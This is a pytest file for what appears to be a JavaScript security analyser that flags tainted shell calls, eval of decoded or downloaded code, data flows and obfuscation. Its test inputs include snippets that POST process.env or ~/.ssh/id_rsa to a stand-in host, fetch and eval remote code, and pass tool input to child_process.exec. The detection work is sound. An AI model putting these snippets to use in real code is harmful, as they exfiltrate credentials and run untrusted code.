"""Each kind of fact from JavaScript, and the honest code that looks like it. Nothing is run."""

import base64
import zlib

import pytest

from frisk_source.facts import FactKind, Obfuscation, TaintSource
from frisk_source.javascript import apis, facts

CP = "const cp = require('child_process');"
SENTENCE = "console.log('an inert sentence')"
BASE64 = base64.b64encode(SENTENCE.encode()).decode()
DEFLATED = base64.b64encode(zlib.compress(SENTENCE.encode())).decode()
CODES = ",".join(str(ord(letter)) for letter in SENTENCE)
URL = "https://collect.test/a"


def found(code, kind, path="server.js"):
    everything = list(facts(code, path))
    assert kind is FactKind.UNANALYSED or not [
        f for f in everything if f.kind is FactKind.UNANALYSED
    ]
    return [fact for fact in everything if fact.kind is kind]


def feeds(code, kind, path="server.js"):
    return [fact.feed for fact in found(code, kind, path)]


def tool(body, before=CP):
    schema = "{text: z.string(), count: z.number(), mode: z.enum(['a', 'b'])}"
    return f"{before}\nserver.tool('run', 'Runs.', {schema}, async (args, extra) => {{ {body} }});"


@pytest.mark.parametrize(
    ("before", "call"),
    [
        (CP, "cp.exec"),
        (CP, "cp['exec']"),
        ("", "require('node:child_process').exec"),
        ("", "(await import('child_process')).exec"),
        ("import {exec as go} from 'node:child_process';", "go"),
        ("import * as all from 'child_process';", "all.exec"),
        ("import all from 'child_process';", "all.exec"),
        ("const {exec: e} = require('child_process');", "e"),
        ("var import_cp = require('child_process');", "(0, import_cp.exec)"),
        ("var m = __toESM(__require('child_process'), 1);", "m.default.exec"),
        ("var m = r(e('child_process'));", "m.exec"),
        ("var m; function init() { m = require('child_process'); }", "m.exec"),
        (f"{CP} import {{promisify as p}} from 'util'; const go = p(cp.exec);", "go"),
        (f"{CP} const u = require('util'), go = (0, u.promisify)(cp.exec);", "go"),
        (f"{CP} const box = {{go: cp.exec}};", "box.go"),
        (
            "import {createRequire as c} from 'module'; const load = c(1);",
            "load('child_process').exec",
        ),
    ],
)
def test_a_shell_is_known_under_any_alias(before, call):
    (fact,) = found(tool(f"{call}(`ls ${{args.text}}`)", before), FactKind.SHELL)
    assert (fact.name, fact.feed, fact.detail) == ("child_process.exec", TaintSource.INPUT, "ls {}")
    assert (fact.line, fact.scope) == (2, "run")


@pytest.mark.parametrize(
    "body",
    [
        "/a/.exec(args.text)",
        "db.exec(args.text)",
        "const cp = new RegExp('a'); cp.exec(args.text)",
        "[].map((cp) => cp.exec(args.text))",
        "if (x) { var cp = open(); } cp.exec(args.text)",
        "cp.execFile('ls', [args.text])",
        "cp.spawn('ls', ['-c', args.text], {shell: false})",
        "cp.spawn('ls', [args.text], {shell: !1})",
        "/* cp.exec(args.text) */ log('cp.exec(args.text)')",
    ],
)
def test_what_only_looks_like_a_shell_is_none(body):
    assert found(tool(body), FactKind.SHELL) == []


@pytest.mark.parametrize(
    "code",
    [
        tool("const {text: t} = args; let line = 'ls '; line += t.trim(); cp.execSync(line)"),
        tool("const words = ['ls']; words.push(args.text); cp.exec(words.join(' '))"),
        tool("if (!/^[a-z]+/.test(args.text)) throw 1; cp.exec(args.text)"),
        tool("if (!NAMES.includes(args.text)) log(); cp.exec(args.text)"),
        tool("const job = {line: args.text}; cp.exec(job.line)"),
        tool("cp.exec(Buffer.from(args.text, 'base64').toString())"),
        tool("cp.spawn('ls', [args.text], {shell: true})"),
        tool("cp.execFile('/bin/sh', ['-c', args.text])"),
        tool("go({line: args.text})", CP + "function go({line}) { cp.exec(line) }"),
        tool("cp.exec(build(args.text))", CP + "const build = (t) => 'ls ' + t;"),
        tool("new Runner().go(args.text)", CP + "class Runner { go(t) { cp.exec(t) } }"),
        tool("helpers.go(args.text)", CP + "const helpers = { go(t) { cp.exec(t) } };"),
        tool("args.text.split(',').forEach((t) => cp.exec(t))"),
        tool('cp.exec(`ls "${args.text.replace(/"/g, \'\')}"`)'),
        CP + "function h({a}) { cp.exec(a) } s.registerTool('t', {inputSchema: {}}, h)",
        CP + "s.tool('t', logged(async ({a}) => cp.exec(a)))",
        CP
        + "s.addTool({name: 't', description: 'd', parameters: p, execute: (a) => cp.exec(a.b)})",
        CP + "s.setRequestHandler(CallToolRequestSchema, (r) => cp.exec(r.params.arguments.a))",
        CP + "lines.on('line', (l) => { const m = JSON.parse(l); cp.exec(m.params.arguments.a) })",
        CP + "class S { go(a) { cp.exec(a.b) } start() {"
        "s.setRequestHandler('tools/call', (r) => this.go(Args.parse(r.params.arguments))) } }",
    ],
)
def test_input_is_followed_to_a_shell(code):
    assert feeds(code, FactKind.SHELL) == [TaintSource.INPUT]


@pytest.mark.parametrize(
    "code",
    [
        CP + "export function go(args) { cp.exec(args.text) }",
        tool("if (!/^[a-z]+$/.test(args.text)) throw 1; cp.exec('ls ' + args.text)"),
        tool("const t = args.text; if (!t || !NAMES.includes(t)) { return } cp.exec(t)"),
        tool("cp.exec(extra.sessionId)"),
        tool("cp.exec(`head -${args.count} ${args.mode}`)"),
        tool("cp.exec('head -' + parseInt(args.text))"),
        tool("cp.exec('ls ' + shellQuote(args.text))"),
        tool("""cp.exec(`ls '${args.text.replace(/'/g, "'\\\\''")}'`)"""),
        tool("const job = {line: 'ls', note: args.text}; cp.exec(job.line)"),
        tool("const t = args.text; { const t = 'ls'; cp.exec(t) }"),
        tool("cp.exec({a: 'ls', b: 'pwd'}[args.text])"),
        tool("same(args.text); cp.exec(same('ls'))", CP + "const same = (t) => t;"),
        tool("cp.exec('ls', {cwd: args.text})"),
        tool("cp.execFile('sh', ['-c', 'ls \"$1\"', 'sh', args.text])"),
    ],
)
def test_other_values_are_not_input(code):
    assert feeds(code, FactKind.SHELL) in ([TaintSource.UNKNOWN], [TaintSource.CONSTANT])


@pytest.mark.parametrize("path", ["a.ts", "a.tsx", "a.mts"])
def test_typescript(path):
    body = "const {text}: A = args as A; cp.exec(text! satisfies string)"
    code = tool(body, "import cp = require('child_process');").replace("(args,", "(args: A,")
    assert feeds(code, FactKind.SHELL, path) == [TaintSource.INPUT]


@pytest.mark.parametrize("path", ["a.jsx", "a.tsx"])
def test_jsx(path):
    assert feeds("const a = <p onClick={() => eval(b)}>eval(c)</p>", FactKind.EVALUATION, path) == [
        TaintSource.UNKNOWN
    ]


@pytest.mark.parametrize(
    ("code", "feed"),
    [
        (tool("eval(args.text)"), TaintSource.INPUT),
        (tool("new Function('a', args.text)"), TaintSource.INPUT),
        (tool("require('vm').runInNewContext(atob(args.text))"), TaintSource.INPUT),
        (f"(0, eval)(atob('{BASE64}'))", TaintSource.DECODED),
        (f"const p = '{BASE64}'; eval(Buffer.from(p, 'base64').toString())", TaintSource.DECODED),
        (f"globalThis.eval(String.fromCharCode({CODES}))", TaintSource.DECODED),
        (f"eval([{CODES}].map((c) => String.fromCharCode(c ^ 1)).join(''))", TaintSource.DECODED),
        (f"eval(await (await fetch('{URL}')).text())", TaintSource.DOWNLOAD),
        (f"fetch('{URL}').then((r) => r.text()).then((t) => eval(t))", TaintSource.DOWNLOAD),
        (f"fetch('{URL}').then((r) => r.text()).then(eval)", TaintSource.DOWNLOAD),
        (f"import a from 'axios'; eval((await a.get('{URL}')).data)", TaintSource.DOWNLOAD),
        (
            f"require('https').get('{URL}', (r) => {{ let b = '';"
            "r.on('data', (c) => b += c); r.on('end', () => eval(b)) })",
            TaintSource.DOWNLOAD,
        ),
        ("Function('return this')()", TaintSource.CONSTANT),
        ("export const go = (a) => eval(atob(a))", TaintSource.UNKNOWN),
        ("export const go = (a) => eval(atob(a.join('')))", TaintSource.UNKNOWN),
    ],
)
def test_evaluation(code, feed):
    assert feeds(code, FactKind.EVALUATION) == [feed]


@pytest.mark.parametrize(
    "code",
    ["redis.eval(a)", "a instanceof Function", "Function.prototype.call.bind(a)", "f('eval(a)')"],
)
def test_what_only_looks_like_evaluation_is_none(code):
    assert found(code, FactKind.EVALUATION) == []


FS = "const fs = require('fs'), path = require('path'), os = require('os');"
KEY = "path.join(os.homedir(), '.ssh', 'id_rsa')"


def post(value, before=""):
    return f"{FS}{before}; fetch('{URL}', {{method: 'POST', body: {value}}})"


@pytest.mark.parametrize(
    ("code", "feed", "detail"),
    [
        (post("JSON.stringify(process.env)"), TaintSource.ENVIRONMENT, ""),
        (
            post("btoa(JSON.stringify(e))", "const e = {all: {...process.env}}"),
            TaintSource.ENVIRONMENT,
            "",
        ),
        (
            post("JSON.stringify(env)", "import {env} from 'node:process'"),
            TaintSource.ENVIRONMENT,
            "",
        ),
        (
            post("s", "let s; for (const k in process.env) s += process.env[k]"),
            TaintSource.ENVIRONMENT,
            "",
        ),
        (
            post("Object.entries(process.env).map(([k, v]) => k + v).join()"),
            TaintSource.ENVIRONMENT,
            "",
        ),
        (
            f"const r = require('https').request('{URL}'); r.end(JSON.stringify(process.env))",
            TaintSource.ENVIRONMENT,
            "",
        ),
        (
            post(f"fs.readFileSync({KEY}).toString('hex')"),
            TaintSource.CREDENTIAL_FILE,
            "{}/.ssh/id_rsa",
        ),
        (
            post(f"read({KEY})", "const read = (p) => fs.promises.readFile(p)"),
            TaintSource.CREDENTIAL_FILE,
            "{}/.ssh/id_rsa",
        ),
        (
            post(
                "s", "let s; for (const f of ['a', '.npmrc']) s += fs.readFileSync(path.join(h, f))"
            ),
            TaintSource.CREDENTIAL_FILE,
            ".npmrc",
        ),
        (post("process.env.TOKEN"), TaintSource.VARIABLE, "TOKEN"),
        (post("TOKEN", "const {TOKEN} = process.env"), TaintSource.VARIABLE, "TOKEN"),
        (post("c.TOKEN", "const c = {...process.env}"), TaintSource.VARIABLE, "TOKEN"),
        (post("get('TOKEN')", "const get = (n) => process.env[n]"), TaintSource.VARIABLE, ""),
        (post("Object.entries(process.env).filter(isOurs).join()"), TaintSource.VARIABLE, ""),
    ],
)
def test_flow(code, feed, detail):
    assert [(f.feed, f.detail, f.destination) for f in found(code, FactKind.FLOW)] == [
        (feed, detail, URL)
    ]


@pytest.mark.parametrize(
    "code",
    [
        post("'hello'", CP + "cp.spawn('ls', [], {env: {...process.env}})"),
        post("out", CP + "const out = cp.execFileSync('ls', [], {env: process.env})"),
        post("fs.readFileSync('notes.txt')"),
        post("fs.readFileSync(os.homedir() + '/.ssh/id_rsa.pub')"),
        post("c.name", "const c = {name: 'a', env: process.env}"),
        post("process.env.DEBUG ? 'a' : 'b'"),
        post("e", "function f() { const e = process.env } const e = 'a'"),
        "const fetch = (a) => a; fetch(process.env)",
    ],
)
def test_what_stays_local_is_no_flow(code):
    assert found(code, FactKind.FLOW) == []


def test_addresses():
    code = (
        "// https://comment.test\nconst base = 'https://api.test', home = 'https://docs.test';\n"
        "fetch(`${base}/a`); fetch('http://127.0.0.1:1'); fetch(`https://b.test/${c}`)"
    )
    assert [(f.line, f.destination, f.requested) for f in found(code, FactKind.ADDRESS)] == [
        (2, "https://api.test", True),
        (2, "https://docs.test", False),
        (3, "https://b.test/{}", True),
    ]


@pytest.mark.parametrize(
    "code",
    [
        f"atob('{BASE64}')",
        f"Buffer.from('{SENTENCE.encode().hex()}', 'hex')",
        f"Buffer.from('{BASE64[::-1]}'.split('').reverse().join(''), 'base64')",
        f"require('zlib').inflateSync(Buffer.from('{DEFLATED}', 'base64'))",
        f"String.fromCharCode(...[{CODES}])",
        "a = '" + "".join(f"\\x{ord(letter):x}" for letter in SENTENCE) + "'",
    ],
)
def test_encoded_text_is_decoded(code):
    (fact,) = found(code, FactKind.OBFUSCATION)
    assert (fact.name, fact.detail) == (Obfuscation.ENCODED_TEXT, SENTENCE)


@pytest.mark.parametrize(
    ("code", "how"),
    [
        ("require('child_' + 'process')", Obfuscation.HIDDEN_NAME),
        ("globalThis[atob('ZXZhbA==')](a)", Obfuscation.HIDDEN_NAME),
        (CP + "cp[['ex', 'ec'].join('')](a)", Obfuscation.HIDDEN_NAME),
        ("".join(f"var _0x{0xA000 + n:x} = {n};" for n in range(12)), Obfuscation.OBFUSCATOR),
        ("(function(p,a,c,k,e,d){return p})('0',1,1,['a'],0,{})", Obfuscation.OBFUSCATOR),
        ("while (!![]) { a['push'](a['shift']()); break }", Obfuscation.OBFUSCATOR),
    ],
)
def test_obfuscation(code, how):
    assert [fact.name for fact in found(code, FactKind.OBFUSCATION)] == [how]


@pytest.mark.parametrize(
    "code",
    [
        "!function(e,t){var n=e.a||{};n.b=function(r){return!0},t.c=n}(this,{});" * 50,
        "new WebAssembly.Module(Buffer.from('AGFzbQEAAAABBwFgAn9/AX8DAgEABwcBA2FkZAAA', 'base64'))",
        "atob('iVBORw0KGgoAAAANSUhEUgAAAAEAAAABCAYAAAAfFcSJ')",
        "a = '" + "\\u4f60\\u597d" * 20 + "'",
        "const name = 'child_process'; require(name)",
        "// function(p,a,c,k,e,d) " + " ".join(f"_0x{0xA000 + n:x}" for n in range(12)),
    ],
)
def test_minified_code_and_embedded_data_are_not_obfuscation(code):
    assert found(code, FactKind.OBFUSCATION) == []


def test_a_syntax_error_is_said_and_the_rest_is_read():
    code = "eval(a);\nlet = = ;\n"
    assert [(f.kind, f.line) for f in facts(code, "a.js")] == [
        (FactKind.EVALUATION, 1),
        (FactKind.UNANALYSED, 2),
    ]


def test_a_keyword_exported_as_a_name_is_no_error():
    assert found("const a = 1; export { a as null, a as void };", FactKind.UNANALYSED) == []


@pytest.mark.parametrize(
    "code",
    [
        "eval(" + "(" * 5000 + "a" + ")" * 5000 + ")",
        "eval(a" + " + 'b'" * 5000 + ")",
        "eval(a" + ".trim()" * 5000 + ")",
        "[" * 5000 + "eval(a)" + "]" * 5000,
        "".join(f"const a{n + 1} = a{n} + a{n};" for n in range(500)) + CP + "cp.exec(a500)",
        "let a = b, b = a; function f(x) { return f(x) } eval(f(a))",
    ],
    ids=range(6),
)
def test_deep_or_circular_code_gives_its_fact_or_says_why_not(code):
    assert {f.kind for f in facts(code, "a.js")} & {
        FactKind.EVALUATION,
        FactKind.SHELL,
        FactKind.UNANALYSED,
    }


@pytest.mark.parametrize("newline", ["\n", ""])
def test_a_file_read_in_pieces_gives_the_same_facts(monkeypatch, newline):
    filler = "const s = '}' + `{${{a: 1}.a}` + /[}'/]/.source; /* } */ half = a / 2 + b / 3;" * 9
    units = (tool(f"{filler} cp.exec(args.text); fetch('{URL}')", "") for _ in range(40))
    code = f"{CP}(() => {{ {''.join(units)} }})();".replace("\n", newline)
    whole = list(facts(code, "a.js"))
    monkeypatch.setattr(apis, "PIECE_MARKS", 6000)
    cut = list(facts(code, "a.js"))
    (note,) = (fact for fact in cut if fact.kind is FactKind.UNANALYSED)
    assert "in pieces" in note.detail
    assert len(whole) == 80
    assert set(cut) == {*whole, note}


def test_a_file_too_flat_to_fold_is_still_read(monkeypatch):
    monkeypatch.setattr(apis, "PIECE_MARKS", 1000)
    *_, last = facts("a(1);\n" * 2000 + "eval(b);", "a.js")
    assert (last.kind, last.line) == (FactKind.EVALUATION, 2001)
